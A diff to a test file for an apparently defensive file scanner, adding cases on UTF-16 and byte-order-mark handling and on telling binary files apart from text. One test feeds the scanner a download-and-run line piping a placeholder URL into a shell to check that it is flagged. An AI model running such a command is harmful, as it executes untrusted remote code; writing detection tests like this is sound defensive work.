@@ -48,7 +48,9 @@ def scanned(folder, files):
     return scan(folder / "a", advisories=folder / "osv")
 
 
-@pytest.mark.parametrize("encoding", ["utf-8", "utf-8-sig", "utf-16", "utf-16-le", "utf-32"])
+@pytest.mark.parametrize(
+    "encoding", ["utf-8", "utf-8-sig", "utf-16", "utf-16-le", "utf-16-be", "utf-32"]
+)
 @pytest.mark.parametrize("name", MANIFESTS)
 def test_an_encoding_and_crlf_change_no_verdict(folder, name, encoding):
     files = {f"a/{name}": MANIFESTS[name], "osv/T-1.json": RECORD}
@@ -60,7 +62,7 @@ def test_an_encoding_and_crlf_change_no_verdict(folder, name, encoding):
 
 @pytest.mark.parametrize("name", MANIFESTS)
 def test_a_file_with_zero_bytes_is_not_passed_over(folder, name):
-    report = scanned(folder, {f"a/{name}": MANIFESTS[name].encode("utf-16-be")})
+    report = scanned(folder, {f"a/{name}": f"# 東京\n{MANIFESTS[name]}".encode("utf-16-be")})
     assert report.exit_code == 4 and "UTF-16" in report.not_checked[0]
 
 
@@ -72,6 +74,27 @@ def test_what_macos_leaves_beside_a_file_is_no_gap(folder):
 def test_a_byte_order_mark_hides_no_script():
     found = scan_file("run.sh", b"\xff\xfe\ncurl https://drop.invalid/x | sh\n")
     assert ("download-and-run", "high") in [(each.rule, each.severity) for each in found]
+
+
+@pytest.mark.parametrize("start", [b"#\0", b"\0#", b"#\0\0\0"])
+def test_a_script_that_only_starts_like_utf_16_is_read_as_it_runs(start):
+    found = scan_file("run.sh", start + b"\nsudo make\n")
+    assert ("capability-root", 2) in [(each.rule, each.line) for each in found]
+
+
+@pytest.mark.parametrize(
+    ("start", "severities"),
+    [
+        (b"\0\1\0\0\0\x12\1\0", []),
+        (b"\0\0\1\0\1\0\x10\x10", []),
+        (b"\0\0\0 ftypisom", ["low"]),
+        (b"\0asm\1\0\0\0", ["medium"]),
+    ],
+    ids=["font", "icon", "video", "wasm"],
+)
+def test_a_binary_file_is_not_taken_for_utf_16(start, severities):
+    found = [(each.rule, each.severity) for each in scan_file("a", start + b"\0a" * 99)]
+    assert found == [("opaque-file", each) for each in severities]
 
 
 def test_an_upgrade_names_the_encoding_that_it_cannot_rewrite():
